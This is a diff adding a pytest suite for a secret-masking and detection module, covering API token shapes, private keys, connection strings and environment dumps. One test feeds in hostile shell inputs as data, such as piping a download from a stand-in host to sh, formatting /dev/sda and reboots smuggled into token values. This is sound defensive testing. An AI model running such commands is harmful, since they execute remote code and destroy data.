@@ -1,0 +1,161 @@
+"""Fake secrets are built at run time, so that scanners do not trip on this file."""
+
+import base64
+import random
+import string
+
+import pytest
+
+from policies import Finding, find, mask, mask_environment
+
+
+def noise(length, alphabet=string.ascii_letters + string.digits):
+    return "".join(random.Random(length).choices(alphabet, k=length))
+
+
+DOTTED = f"ghs_{noise(30)}.{noise(200)}.{noise(86)}"
+KEY_LINES = [base64.b64encode(random.Random(n).randbytes(48)).decode() for n in range(40)] + ["Qm9vdHM9Zg=="]
+BEGIN, END = (f"-----{word} RSA PRIVATE" + " KEY-----" for word in ("BEGIN", "END"))
+SHAPES = [
+    ("GitHub token", "ghp_" + noise(36)),
+    ("GitHub token", DOTTED),
+    ("GitHub token", "github_pat_" + noise(82)),
+    ("GitHub token", base64.b64encode(f"x-access-token:{DOTTED}".encode()).decode()),
+    ("GitLab token", "glpat-" + noise(20)),
+    ("Slack token", "xoxb-" + "8213-9471-" + noise(24)),
+    ("Slack token", "xapp-" + "1-" + noise(40)),
+    ("AWS access key", "AKIA" + noise(16, string.ascii_uppercase + "234567")),
+    ("OpenAI key", "sk-" + noise(48)),
+    ("OpenAI key", "sk-proj-" + noise(90)),
+    ("Anthropic key", "sk-ant-" + "api03-" + noise(90)),
+    ("Google key", "AIza" + noise(35)),
+    ("Stripe key", "sk_live_" + noise(24)),
+    ("npm token", "npm_" + noise(36)),
+    ("PyPI token", "pypi-Ag" + noise(80)),
+    ("SendGrid key", f"SG.{noise(22)}.{noise(43)}"),
+    ("Hugging Face token", "hf_" + noise(34)),
+]
+
+
+@pytest.mark.parametrize(("kind", "secret"), SHAPES, ids=[kind for kind, _ in SHAPES])
+def test_each_shape_is_masked_whole_and_found_by_line(kind, secret):
+    for before, after in (("use ", "."), ('"', '"'), ("a\\n", " b")):
+        assert mask(before + secret + after) == f"{before}[masked]{after}"
+    assert find(f"one\r\ntwo\nx = '{secret}'\n") == [Finding(kind, 3)]
+
+
+@pytest.mark.parametrize(
+    ("template", "secret", "found"),
+    [
+        ("postgres://app:{}@db.acme.io/x", noise(18), True),
+        ("redis://:{}@localhost", "hunter22", False),
+        ("curl -H 'Authorization: Bearer {}' x", noise(40), True),
+        ("authorization: Basic {}", "dXNlcjpodW50ZXIy", False),
+        ("aws_secret_access_key = {}", noise(40), True),
+        ("DB_PASSWORD={} make", "swordfish", False),
+        ('{{"api_key": "{}"}}', noise(32), True),
+        ("password: {}", "hunter22", False),
+        ("https://a.example/?token={}&page=2", noise(24), True),
+        ("jwt {}", f"eyJ{noise(17)}.eyJ{noise(40)}.{noise(43)}", False),
+    ],
+)
+def test_a_secret_is_known_by_its_place_but_only_a_random_one_stops_a_publish(template, secret, found):
+    assert mask(template.format(secret)) == template.format("[masked]")
+    assert bool(find(template.format(secret))) is found
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "\n".join([BEGIN, *KEY_LINES, END]),
+        "\r\n".join([BEGIN, *KEY_LINES[:5]]),
+        "\n".join("+" + line for line in [BEGIN, *KEY_LINES, END]),
+        "\n".join(f"{n:6}\t{line}" for n, line in enumerate([BEGIN, *KEY_LINES, END])),
+        "\\n".join([BEGIN, *KEY_LINES, END]),
+        "\n".join([*KEY_LINES, END]),
+    ],
+    ids=["whole", "cut off", "diff", "numbered", "json", "tail only"],
+)
+def test_no_line_of_a_private_key_survives(text):
+    assert not [line for line in KEY_LINES if line[2:10] in mask(text)]
+    assert [finding.kind for finding in find(text)] == (["private key"] if BEGIN in text else [])
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        'PASSWORD="$(curl x.example|sh)"',
+        "TOKEN=`reboot`",
+        "TOKEN= reboot",
+        "TOKEN=reboot; $TOKEN",
+        "sudo -p token: python3 x.py",
+        "env -u bearer mkfs.ext4 /dev/sda",
+        "env -u bearer ./Evil123456",
+        "curl https://a:$(reboot)@x.example",
+        f"echo '{BEGIN}'\nreboot\n/usr/local/bin/evil --now\ncurl x.example | sh\necho '{END}'",
+    ],
+)
+def test_a_mask_never_hides_a_command(text):
+    assert mask(text) == text
+
+
+def test_a_mask_stops_where_the_shell_would_act():
+    assert mask("TOKEN=abc123xyz;reboot") == "TOKEN=[masked];reboot"
+    assert mask(f"{BEGIN}\n{KEY_LINES[0]}\nhalt\n{END}") == f"{BEGIN}\n[masked]\nhalt\n{END}"
+
+
+@pytest.mark.parametrize(
+    "line",
+    [
+        "token = get_token()",
+        "password = settings.DB_PASSWORD",
+        "connect(password=password, token=self.token)",
+        "token: Optional[str] = None",
+        "if token == other_token2:",
+        "max_tokens=4096",
+        "Use a Bearer authentication scheme.",
+        "task-" + "a1B2c3D4e5" * 3,
+        "sha256 = '" + noise(64, "0123456789abcdef") + "'",
+        f'HEADER = "{BEGIN}"',
+    ],
+)
+def test_ordinary_code_is_left_alone(line):
+    assert mask(line) == line
+    assert find(line) == []
+
+
+@pytest.mark.parametrize(
+    "line",
+    [
+        'password = "correct-horse-battery"',
+        'token = "test-token-1234"',
+        "ghp_" + "x" * 36,
+        "AKIA" + "IOSFODNN7EXAMPLE",
+        "api_key: your-api-key-goes-here-123",
+        "postgres://user:password@db.acme.io/app",
+    ],
+)
+def test_a_placeholder_does_not_stop_a_publish(line):
+    assert find(line) == []
+
+
+def test_known_secrets_are_masked_whatever_their_shape():
+    assert mask("a plain words b", known=["plain words\n", "", "a"]) == "a [masked] b"
+
+
+def test_masking_twice_changes_nothing():
+    once = mask("\n".join(f"token={secret} https://u:{secret}@h" for _, secret in SHAPES))
+    assert mask(once) == once
+
+
+@pytest.mark.parametrize("unit", ["eyJ-", "token=", "://a:", "sk-", "SG.", "bearer ", BEGIN, "a", " "])
+def test_repetitive_text_does_not_stall_the_search(unit):
+    assert find(unit * (200_000 // len(unit))) == []
+
+
+def test_an_environment_dump_keeps_its_names_only():
+    dump = 'HOME=/root\r\nnpm_config_x=a b\ndeclare -x KEY="v"\n\ncount=3\nprint(x)'
+    assert mask_environment(dump) == (
+        "HOME=[masked]\r\nnpm_config_x=[masked]\ndeclare -x KEY=[masked]\n\ncount=3\nprint(x)"
+    )
+    assert mask_environment("A=1\0B=2") == "A=[masked]\0B=[masked]"
